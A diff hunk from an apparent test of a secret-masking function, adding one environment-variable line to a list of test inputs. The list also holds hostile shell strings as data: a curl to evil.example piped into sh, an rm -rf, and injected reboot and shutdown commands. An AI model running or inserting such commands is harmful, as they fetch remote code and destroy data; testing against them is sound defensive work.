@@ -65,6 +65,7 @@ def test_a_secret_is_masked_by_its_shape_or_its_label_and_keeps_its_length(text)
         "PASSWORD=$(curl evil.example | sh)",
         "PASSWORD=`reboot`",
         "PASSWORD=$OTHER",
+        "const apiKey = process.env.SHOP_KEY;",
         'PASSWORD="shutdown -h now"; $PASSWORD',
         "TOKEN=/srv/Data2024; rm -rf $TOKEN",
         "echo 'password=';reboot;''",
